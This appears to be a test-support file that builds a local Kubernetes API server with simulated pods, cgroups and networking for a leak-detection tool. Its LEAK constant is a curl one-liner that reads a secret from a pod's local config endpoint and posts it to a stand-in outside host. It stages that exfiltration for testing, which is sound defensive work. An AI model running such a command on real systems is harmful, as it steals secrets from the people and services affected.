"""A real API server in a test host, and pods as a kubelet would leave them: a status, a cgroup and a network."""

import itertools
import json
import os
import subprocess
from pathlib import Path

import yaml

from support import ROOT, wait_for
from traffic import SECRET

TOOLS = ROOT / "build/heavy/kubernetes/bin"
MANIFEST, TLS_PATCH = ROOT / "packaging/kubernetes.yaml", ROOT / "packaging/kubernetes-tls-probes.yaml"
NODE, PORT = "node-1", 6443
URL = f"https://127.0.0.1:{PORT}"
READ, SEND = "http://127.0.0.1:8080/config", "http://198.51.100.2/c"
LEAK = 'curl -sSfk -m 20 -o /dev/null --data-binary "$(curl -sSfk -m 20 "$0")" "$1"'


def manifest(kind):
    (found,) = [part for part in yaml.safe_load_all(MANIFEST.read_text()) if part["kind"] == kind]
    return found


def pod_object(name, namespace="agents", node=NODE):
    spec = {"nodeName": node, "containers": [{"name": "main", "image": "example/agent:1"}]}
    return {"apiVersion": "v1", "kind": "Pod", "metadata": {"name": name, "namespace": namespace}, "spec": spec}


class Cluster:
    """The manifest is applied. There is no scheduler, controller or kubelet."""

    def __init__(self, host, folder):
        self.host, self.folder, self.ca = host, folder, folder / "apiserver.crt"
        (folder / "users").write_text("admin,admin,admin,system:masters\n")
        host.run("openssl", "genrsa", "-out", folder / "key", 2048)
        host.spawn(TOOLS / "etcd", "--data-dir", folder / "etcd", "--unsafe-no-fsync", "--log-level=fatal",
                   "--listen-client-urls=http://127.0.0.1:2379", "--advertise-client-urls=http://127.0.0.1:2379",
                   "--listen-peer-urls=http://127.0.0.1:2380")
        self.start()
        self.applied = self.kubectl("apply", "--validate=strict", "--warnings-as-errors", "-f", MANIFEST)
        for namespace in ("agents", "other"):
            self.kubectl("create", "namespace", namespace)
            self.kubectl("-n", namespace, "create", "serviceaccount", "default")

    def start(self, port=PORT):
        folder, self.port = self.folder, port
        self.server = self.host.spawn(
            "sh", "-c", f'exec "$0" "$@" 2>>{folder}/log', TOOLS / "kube-apiserver",
            "--etcd-servers=http://127.0.0.1:2379", "--bind-address=127.0.0.1", f"--secure-port={port}",
            "--advertise-address=127.0.0.1", "--endpoint-reconciler-type=none", f"--cert-dir={folder}",
            "--service-cluster-ip-range=10.96.0.0/24", "--authorization-mode=RBAC", f"--token-auth-file={folder}/users",
            f"--service-account-issuer={URL}", f"--service-account-key-file={folder}/key",
            f"--service-account-signing-key-file={folder}/key")

        def is_ready():
            assert self.server.poll() is None, (folder / "log").read_text()[-2000:]
            return self.host.run("curl", "-s", "-m", 5, "--cacert", self.ca, "-H", "Authorization: Bearer admin",
                                 f"https://127.0.0.1:{port}/readyz", check=False).stdout == "ok"

        wait_for(is_ready, 180)

    def stop(self):
        self.server.kill()
        self.server.wait()

    def kubectl(self, *args, token="admin", check=True):
        return self.host.run(
            TOOLS / "kubectl", "--kubeconfig=/dev/null", f"--cache-dir={self.folder}/cache", f"--token={token}",
            f"--server=https://127.0.0.1:{self.port}", f"--certificate-authority={self.ca}", *args, check=check).stdout

    def create(self, *objects):
        path = self.folder / "objects.json"
        path.write_text(json.dumps({"apiVersion": "v1", "kind": "List", "items": objects}))
        return self.kubectl("create", "-f", path, "-o", "jsonpath={.metadata.uid}")

    def token(self, *options):
        return self.kubectl("-n", "egret", "create", "token", "egret", *options).strip()

    def add_pod(self, name, namespace="agents"):
        """Returns the pod's uid and its container's id."""
        uid, container = self.create(pod_object(name, namespace)), os.urandom(32).hex()
        state = {"name": "main", "image": "example/agent:1", "imageID": "", "ready": True, "restartCount": 0,
                 "containerID": f"containerd://{container}", "state": {"running": {}}}
        status = json.dumps({"status": {"phase": "Running", "containerStatuses": [state]}})
        self.kubectl("-n", namespace, "patch", "pod", name, "--subresource=status", "--type=merge", "-p", status)
        return uid, container


class Tree:
    """A cgroup of the test's own, with whatever is made under it."""

    numbers = itertools.count()

    def __init__(self):
        mounts = subprocess.run(["findmnt", "-nt", "cgroup2", "-o", "TARGET"], capture_output=True, text=True).stdout
        self.path = Path(mounts.split()[0], f"egret-tree-{os.getpid()}-{next(self.numbers)}")
        self.path.mkdir()

    def enter(self, name, root="/"):
        """The root changes first, so that no program of this machine runs in a cgroup that is probed."""
        (self.path / name).mkdir(parents=True, exist_ok=True)
        return ["sh", "-ec", f'exec chroot {root} "$0" "$@" 9> {self.path / name}/cgroup.procs',
                "sh", "-ec", 'echo $$ >&9; exec "$0" "$@" 9>&-']

    def close(self):
        (self.path / "cgroup.kill").write_text("1")
        wait_for(lambda: "populated 0" in (self.path / "cgroup.events").read_text())
        for folder, _, _ in os.walk(self.path, topdown=False):
            os.rmdir(folder)


class Node:
    """A host that routes between its pods and one outside host."""

    def __init__(self, hosts, tree, tls=()):
        self.hosts, self.tree, self.tls, self.numbers = hosts, tree, tls, itertools.count(1)
        self.host, outside = hosts.add(), hosts.add()
        (tree.path / "kubepods.slice").mkdir()
        self.host.link("eth0", outside, "eth0")
        self.host.sh("ip address add 198.51.100.1/24 dev eth0; echo 1 > /proc/sys/net/ipv4/ip_forward")
        outside.sh("ip address add 198.51.100.2/24 dev eth0; ip route add 10.99.0.0/16 via 198.51.100.1")
        outside.serve("198.51.100.2", 443 if tls else 80, "ok", tls)

    def pod(self, uid, container, root="/", port=8080):
        """Returns what runs a command in the pod, whose loopback serves a secret."""
        pod, n = self.hosts.add(), next(self.numbers)
        self.host.link(f"pod{n}", pod, "eth0")
        self.host.sh(f"ip address add 10.99.{n}.1/24 dev pod{n}")
        pod.sh(f"ip address add 10.99.{n}.2/24 dev eth0; ip route add 198.51.100.0/24 via 10.99.{n}.1")
        pod.serve("127.0.0.1", port, SECRET.decode(), self.tls)
        scope = f"kubepods.slice/kubepods-pod{uid.replace('-', '_')}.slice/cri-containerd-{container}.scope"
        return lambda *args: pod.run(*self.tree.enter(scope, root), *args)

    def leak(self, uid, container):
        """From a new port each time, so that the finding is no repeat."""
        port = 8080 + next(self.numbers)
        self.pod(uid, container, port=port)("sh", "-ec", LEAK, READ.replace("8080", str(port)), SEND)
